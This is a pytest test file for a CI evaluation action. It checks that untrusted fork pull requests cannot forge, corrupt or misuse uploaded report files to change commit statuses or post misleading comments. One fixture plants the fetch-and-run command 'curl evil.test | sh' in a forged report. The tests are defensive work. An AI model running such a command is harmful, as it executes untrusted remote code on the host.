import json
from dataclasses import replace
from functools import partial

import pytest

from ci_eval.run.outputs import write_outputs
from tests.action.project import HARMFUL, UNRELATED
from tests.support import reports

OUTSIDERS = {"fork": {"fork": "stranger"}, "dependabot": {"author": "dependabot[bot]"}}


def run_without_rights(hub, change, **options):
    env = {"KEY": "", "GITHUB_ACTOR": change.facts["user"]["login"]}
    return hub.run(hub.pull_request(change), env=env, **{"token": "read-token", **options})


def relay(hub, change, folder):
    return hub.run(hub.workflow_run(change), reports=folder, env={"KEY": ""})


@pytest.mark.parametrize("outsider", OUTSIDERS)
def test_the_second_workflow_posts_the_way_forward(hub, github, provider, outsider):
    change = hub.propose(HARMFUL, **OUTSIDERS[outsider])
    first = run_without_rights(hub, change)
    assert first.result == (3, "unmeasured")
    assert f"/ci-eval run {change.head}" in first.summary
    assert not github.comments

    assert relay(hub, change, first.workspace / "ci-eval-out").result == (0, "unmeasured")
    [comment] = github.bodies()
    assert "is unmeasured" in comment
    assert github.status(change.head)["state"] == "error"
    assert not provider.calls

    hub.run(hub.comment(change, "maintainer", f"/ci-eval accept {change.head} read it"))
    [accepted] = github.bodies()
    relay(hub, change, first.workspace / "ci-eval-out")
    assert github.status(change.head)["state"] == "success"
    assert github.bodies() == [accepted] != [comment]


def test_a_suite_that_needs_no_key_runs_for_a_fork_which_sets_no_status(hub, github):
    hub.origin.commit({"ci-eval.yml": hub.origin.git("show", "main:ci-eval.yml").replace("api_key_env: KEY, ", "")})
    change = hub.propose(HARMFUL, fork="stranger")
    first = run_without_rights(hub, change, token="write-token")
    assert first.result == (1, "regressed")
    assert not github.statuses
    relay(hub, change, first.workspace / "ci-eval-out")
    assert github.status(change.head)["state"] == "failure"
    assert len(github.bodies()) == 1


def test_no_upload_makes_the_status_pass(hub, github, tmp_path):
    change = hub.propose(HARMFUL, fork="stranger")
    forged = reports.report_full_of(reports.EVERY_FRAGMENT).model_copy(update={"command": "curl evil.test | sh"})
    for verdict in ("regressed", "skipped", "passed"):
        write_outputs(type(forged).model_validate(forged.model_dump() | {"verdict": verdict}), tmp_path / "upload")
        assert relay(hub, change, tmp_path / "upload").code == 0
        [comment] = github.bodies()
        assert "cannot pass the check" in comment
        assert "Accepted by" not in comment
        assert "curl" not in comment
    assert [status["state"] for status in github.statuses[change.head]] == ["pending", "error", "failure"]


def test_an_upload_that_cannot_be_read_is_unmeasured(hub, github, tmp_path):
    change = hub.propose(HARMFUL, fork="stranger")
    step = hub.prepare(hub.workflow_run(change), reports=tmp_path)
    path, valid = tmp_path / "report.json", tmp_path / "valid.json"
    valid.write_text(json.dumps({"schema": 1, "verdict": "passed"}))

    def grow():
        with path.open("wb") as file:
            file.truncate(2**30)

    suite = {"name": "a", "kind": "holes", "verdict": "passed"}
    texts = ["[" * 10**5] + [
        json.dumps({"schema": 1, "verdict": "passed", **fields})
        for fields in ({"suites": [suite] * 501}, {"spend": {"calls": 10**400}})
    ]
    for spoil in (lambda: None, lambda: path.symlink_to(valid), grow, *(partial(path.write_text, t) for t in texts)):
        spoil()
        assert hub.start(step).result == (0, "unmeasured")
        assert "no report that can be read" in github.bodies()[0]
        path.unlink(missing_ok=True)


def test_the_second_workflow_sees_for_itself_that_nothing_changed(hub, github, tmp_path):
    change = hub.propose(UNRELATED, fork="stranger")
    assert relay(hub, change, tmp_path / "nothing").result == (0, "skipped")
    assert github.status(change.head)["state"] == "success"
    assert not github.comments

    hub.origin.git("branch", "old")
    change = hub.propose(UNRELATED, fork="stranger", base_branch="old")
    relay(hub, change, tmp_path / "nothing")
    assert github.status(change.head)["state"] == "error"


def test_it_keeps_quiet_about_other_runs(hub, github, tmp_path):
    own = hub.workflow_run(hub.propose(HARMFUL))
    outdated = hub.workflow_run(hub.propose(HARMFUL, number=3, fork="stranger"))
    current = hub.workflow_run(hub.propose(UNRELATED, number=3, fork="stranger"))
    pushed = replace(current, event=current.event | {"workflow_run": current.event["workflow_run"] | {"event": "push"}})
    for trigger in (own, outdated, pushed):
        assert hub.run(trigger, reports=tmp_path).result == (0, "skipped")
    assert hub.run(current).code == 2
    assert not github.comments
    assert not github.statuses
